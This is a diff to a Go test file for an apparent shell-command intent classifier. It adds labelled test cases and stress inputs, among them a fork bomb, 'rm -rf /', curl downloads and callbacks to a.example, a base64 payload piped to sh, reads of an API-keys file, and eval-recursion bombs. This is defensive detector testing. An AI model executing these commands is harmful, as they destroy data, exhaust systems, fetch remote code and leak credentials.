@@ -88,6 +88,15 @@ echo '# note' | tee -a $HOME/.profile ¦ persistence
 echo ':(){ :|:& };:' ¦ denial-of-service
 echo 'rm -rf /' ¦ denial-of-service
 rm -rf /tmp/work ¦
+echo 'dd if=/dev/zero of=/tmp/x' ¦ denial-of-service
+dd if=/dev/zero of=/tmp/x bs=1 count=1 ¦
+curl http://a.example/a | tar xz ¦ download ¦ http://a.example/a
+curl ‹scheme›://a.example/x ¦ callback ¦ a.example
+./agent --server http://a.example/x ¦ callback ¦ http://a.example/x
+awk 'BEGIN{system("id")}' ¦ host-recon
+perl -e 'system("id")' ¦ host-recon
+cmd /c whoami ¦ host-recon
+cat /app/api_keys.json ¦ credential-theft
 id; curl "http://a.example/cut ¦ callback host-recon ¦ http://a.example/cut
 echo aWQ= | base64 -d | sh; ( ¦ host-recon ¦ ¦ id
 `
@@ -129,6 +138,16 @@ func TestLayersKeepOrderAndSteps(t *testing.T) {
 	}
 }
 
+func TestArgumentsAreNotSplit(t *testing.T) {
+	const url = "http://a.example/?a=1&b=2;id"
+	if r := ReadArgs([]string{"curl", url}); !slices.Equal(r.Indicators, []string{url}) || !slices.Equal(r.Intents, []string{Callback}) {
+		t.Errorf("got %+v", r)
+	}
+	if r := ReadArgs([]string{"python3", "-c", "a = 1; print(a)"}); texts(r.Python) != "a = 1; print(a)" {
+		t.Errorf("got %+v", r)
+	}
+}
+
 func TestPaths(t *testing.T) {
 	for name, want := range map[string][3]bool{ // secret, start-up, host
 		"/proc/self/environ": {true, false, true}, "../.env": {true, false, true}, "~/.ssh/id_rsa.pub": {false, false, true},
@@ -152,6 +171,7 @@ func hostile() map[string]string {
 		"braces": "echo " + fill("{a,b}"), "ranges": strings.Repeat("echo {1..99999999};", 2000), "word": fill("a"),
 		"doubling": "a=xx;" + strings.Repeat("a=$a$a;", 2000), "wrappers": fill("sudo "), "evals": fill("eval "),
 		"files": "cat " + fill("a "), "hosts": "curl " + fill("a.b "), "keywords": fill("sh -i nc rm -() "),
+		"splitting": "a='" + strings.Repeat("b.c ", 4000) + "'; curl $a $a $a $a $a", "input": "echo " + fill("a")[:200<<10] + " | { " + strings.Repeat("a;", 4000) + "}",
 		"bomb": packed(strings.Repeat("a;", 1<<22)), "distinct": distinct.String(), "markers": "curl " + fill("‹%0›"),
 		"loops":     strings.Repeat("for a in {1..16}; do ", 30) + "echo" + strings.Repeat("; done", 30),
 		"recursion": `a='eval "$a";eval "$a";eval "$a"'; eval "$a"`, "wallets": fill(strings.Repeat("4", 95) + " "),
